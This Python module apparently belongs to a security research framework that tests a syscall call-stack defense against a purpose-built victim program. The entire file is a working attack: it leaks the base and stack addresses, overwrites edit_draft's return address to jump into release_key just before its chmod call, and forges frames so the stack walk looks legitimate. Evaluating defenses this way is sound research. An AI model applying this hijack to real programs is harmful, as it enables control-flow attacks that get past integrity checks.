"""Reaches a rightful call of a wrapper, along a direct call that the program does not have.

release_key calls chmod directly and with its own constants, so all is in order at the call itself.
Only the stack is wrong: it says that serve called release_key, at a place where serve calls
edit_draft. A function pointer would not do, since the paper's walk ends at an indirect call.
"""

from dataclasses import dataclass

from rewritelab.attacks.anatomy import Image
from rewritelab.attacks.flow import explore
from rewritelab.attacks.foothold import Foothold, leak_the_base
from rewritelab.attacks.model import Attack, AttackBroken, Attacker, Channel, Goal
from rewritelab.attacks.survey import WORD, survey
from rewritelab.attacks.victims.publisher import PUBLISHER
from rewritelab.attacks.victims.stack_buffer import Reader, StackBuffer
from rewritelab.attacks.walk import Code

_DEPTH = 1024
"""How far below the program's arguments the frames of interest may lie."""
_FRAME_WORDS = 24
"""More than the frame of release_key or of serve has, whichever the walk takes it for."""


@dataclass(frozen=True)
class Hijack:
    """In the target."""

    target: Foothold
    slot: int
    """The address of edit_draft's return address."""
    caller: int
    """That return address."""
    entry: int
    """A place in release_key, before its call of chmod."""


def prepare(attacker: Attacker) -> Hijack:
    layout = survey(attacker, _stack(attacker))
    entry = _first_return_site(layout) - layout.base
    attacker.did(
        "find a way in",
        f"{layout.describe(layout.base + entry)} is a return site, which stays in place however "
        "the code moves; its call of chmod follows",
    )

    target = leak_the_base(attacker)
    with attacker.attempting("leak the stack"):
        slot = _window(target) + layout.return_slot
    attacker.did("leak the stack", f"the return address of edit_draft is at {slot:#x}")
    return Hijack(target, slot, target.image.base + layout.return_site, target.image.base + entry)


def _run(attacker: Attacker) -> None:
    hijack = prepare(attacker)
    target, describe = hijack.target, hijack.target.image.describe

    with attacker.attempting("forge a frame"):
        target.write(hijack.slot, WORD.pack(hijack.entry) + WORD.pack(hijack.caller) * _FRAME_WORDS)
    attacker.did(
        "forge a frame",
        f"edit_draft will return to {describe(hijack.entry)}, "
        f"in a frame that seems to have been called from {describe(hijack.caller)}",
    )

    attacker.did("return", "`save` makes edit_draft return")
    target.publisher.save()
    target.publisher.quit_unasked()


def _first_return_site(image: Image) -> int:
    place = image.span("release_key")
    flow = explore(Code(image.elf, image.base), [place.start])
    sites = [site for site in flow.return_sites if site in place[1:]]
    if not sites:
        raise AttackBroken("found no return site in release_key")
    return min(sites)


def _window(foothold: Foothold) -> int:
    return foothold.word(foothold.image.address("arguments")) - _DEPTH


def _stack(attacker: Attacker) -> StackBuffer:
    """The top of the stack, as if it were a buffer that the bugs count from."""

    def enter(channel: Channel) -> tuple[Foothold, int]:
        foothold = Foothold.enter(channel, attacker.copy).located()
        return foothold, _window(foothold)

    def open_(channel: Channel) -> Reader:
        foothold, start = enter(channel)
        return lambda offset, length: foothold.read(start + offset, length)

    def erase_and_quit(channel: Channel, offset: int) -> None:
        foothold, start = enter(channel)
        foothold.write(start + offset, bytes(WORD.size))
        foothold.publisher.save()
        foothold.publisher.quit()

    name = f"the {_DEPTH} bytes below the arguments"
    return StackBuffer(name, 0, "edit_draft", "serve", open_, erase_and_quit)


ATTACK = Attack(
    "syscall-path",
    "system calls",
    "reaches a rightful call site along a direct call that does not exist",
    PUBLISHER,
    Goal.EXPOSE,
    _run,
    trials=1,
)
